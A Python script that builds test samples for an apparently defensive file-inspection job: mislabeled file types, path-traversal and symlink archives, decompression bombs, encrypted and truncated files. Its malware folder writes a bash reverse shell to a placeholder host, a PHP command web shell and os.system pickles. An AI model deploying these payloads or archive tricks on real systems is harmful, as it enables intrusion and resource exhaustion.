"""A job whose outputs lie in folders named for the reason to hold them back."""

import gzip
import io
import lzma
import os
import pickle
import stat
import struct
import subprocess
import tarfile
import zipfile
from pathlib import Path

import numpy as np
from PIL import Image


def write(name, content):
    Path(name).parent.mkdir(exist_ok=True)
    Path(name).write_bytes(content)


def zipped(*members, method=zipfile.ZIP_DEFLATED):
    with zipfile.ZipFile(file := io.BytesIO(), "w", method, compresslevel=1) as archive:
        for name, content in members:
            archive.writestr(name, content)
    return file.getvalue()


def tarred(name, kind=tarfile.REGTYPE):
    member = tarfile.TarInfo(name)
    member.type, member.linkname = kind, "" if kind == tarfile.REGTYPE else "other"
    return member.tobuf() + bytes(1024)


def picture(kind):
    Image.effect_noise((64, 64), 50).save(file := io.BytesIO(), kind)
    return file.getvalue()


def patched(file, marker, offset, value):
    at = file.index(marker) + offset
    return file[:at] + value + file[at + len(value):]


LOCAL, CENTRAL, END = b"PK\3\4", b"PK\1\2", b"PK\5\6"
plain = zipped(("aa/b", "x"))
program = Path("/usr/bin/true").read_bytes()

for name in ("program.csv", "program.png", "program.pkl", "program.xls"):
    write(f"type_mismatch/{name}", program)
write("type_mismatch/page.png", b"<html></html>")
write("type_mismatch/photo.png", picture("jpeg"))
write("type_mismatch/archive.csv", plain)
write("type_mismatch/text.xlsx", b"a,b\n")
for name, start in dict(page=b"<html>", script=b"#!/bin/sh\n", far=b" " * 1100).items():
    write(f"type_mismatch/{name}.pdf", start + b"%PDF-1.7\n")
write("type_mismatch/program.pdf", b"MZ\x90\0%PDF-1.7\n" + b"a" * 999)

link = zipfile.ZipInfo("link")
link.external_attr = (stat.S_IFLNK | 0o777) << 16
write("unsafe_archive/link.zip", zipped((link, "other")))
for number, name in enumerate(["../a", "a/../../b", "/a", "..\\a", "C:/a", "a\x1b", "a\u202eb"]):
    write(f"unsafe_archive/name{number}.zip", zipped((name, "x")))
write("unsafe_archive/local_name.zip", patched(plain, LOCAL, 30, b".."))
write("unsafe_archive/central_name.zip", patched(plain, CENTRAL, 46, b".."))
write("unsafe_archive/two_names.zip", patched(plain, CENTRAL, 46, b"cc"))
write("unsafe_archive/unlisted.zip", plain[:plain.index(CENTRAL)] + zipped(("other", "y")))
entry, end = plain[plain.index(CENTRAL):plain.index(END)], plain[plain.index(END):]
twice = patched(end, END, 8, struct.pack("<HHI", 2, 2, 2 * len(entry)))
write("unsafe_archive/overlap.zip", plain[:plain.index(END)] + entry + twice)
write("unsafe_archive/locator_in_comment.zip", plain[:-2] + b"\x14\0PK\6\7" + bytes(16))
# Its dictionary is larger than an inspector's memory.
write("damaged/greedy.lzma", patched(lzma.compress(b"a", lzma.FORMAT_ALONE), b"]", 1, b"\xff" * 4))
write("unsafe_archive/name.tar.lzma", lzma.compress(tarred("../a"), lzma.FORMAT_ALONE))
for kind in (tarfile.SYMTYPE, tarfile.LNKTYPE, tarfile.CHRTYPE, tarfile.FIFOTYPE):
    write(f"unsafe_archive/type{kind.decode()}.tar", tarred("a", kind))
write("unsafe_archive/after_the_end.tar", tarred("a") + tarred("../a"))
write("unsafe_archive/nested.docx", zipped(("a.bin", gzip.compress(tarred("../a")))))
deep = b"x"
for _ in range(7):
    deep = gzip.compress(deep)
write("unsafe_archive/deep.gz", deep)

megabyte = gzip.compress(bytes(1 << 20))
write("expansion/zeros.gz", megabyte * 65)
write("expansion/terabyte.gz", gzip.compress(megabyte * 1024) * 1024)
write("expansion/in_sum.zip", zipped(*((f"{n}.gz", megabyte * 20) for n in range(4))))
for name, (kind, announced, megabytes) in dict(
        huge=("<f8", 1 << 40, 330), understated=("<f8", 9, 65), text=("|S8", 65 << 17, 65)).items():
    np.lib.format.write_array_header_1_0(
        header := io.BytesIO(), {"descr": kind, "fortran_order": False, "shape": (announced,)})
    array = gzip.compress(header.getvalue())
    write(f"expansion/{name}.npy.gz", array + megabyte * megabytes)
    if name == "huge":
        write("expansion/beside_array.zip", zipped(("a.npy.gz", array), ("b.gz", megabyte * 65)))
with open("/tmp/holes", "wb") as holes:
    holes.seek(400 << 20)
    holes.write(b"x")
subprocess.run(["tar", "-cSf", "expansion/holes.tar", "-C", "/tmp", "holes"], check=True)

write("encrypted/password.zip", patched(patched(plain, LOCAL, 6, b"\1"), CENTRAL, 8, b"\1"))
stream_name = "EncryptedPackage".encode("utf-16-le")
write("encrypted/password.xlsx", bytes.fromhex("d0cf11e0a1b11ae1") + bytes(504) + stream_name)
write("encrypted/nested.zip", zipped(("a.xlsx", Path("encrypted/password.xlsx").read_bytes())))

write("damaged/unclosed.zip", plain[:plain.index(CENTRAL)])
small = struct.pack("<I", 1)
write("damaged/understated.zip",
      patched(patched(zipped(("a", bytes(9999))), LOCAL, 22, small), CENTRAL, 24, small))
write("damaged/cut.gz", gzip.compress(os.urandom(9999))[:5000])
write("damaged/more.lzma", lzma.compress(b"a", lzma.FORMAT_ALONE) * 2)
write("damaged/cut.png", picture("png")[:2000])
write("damaged/cut.jpg", picture("jpeg")[:1000])


class Command:
    def __reduce__(self):
        return os.system, ("true",)


test_file = "-".join([r"X5O!P%@AP[4\PZX54(P^)7CC)7}$EICAR", "STANDARD-ANTIVIRUS-TEST-FILE!$H+H*"])
write("malware/test.txt", test_file.encode())
write("malware/test.zip", zipped(("a.gz", gzip.compress(test_file.encode()))))
write("malware/across_parts.gz",
      megabyte * 31 + gzip.compress(bytes((1 << 20) - 10) + test_file.encode()))
write("malware/shell", b"#!/bin/bash\nbash -i >& /dev/tcp/host.invalid/9 0>&1\n")
write("malware/page.php", b"<?php system($_" + b"GET['c']);")
for protocol in (0, 2, 5):
    write(f"malware/command{protocol}.pkl", pickle.dumps(Command(), protocol))
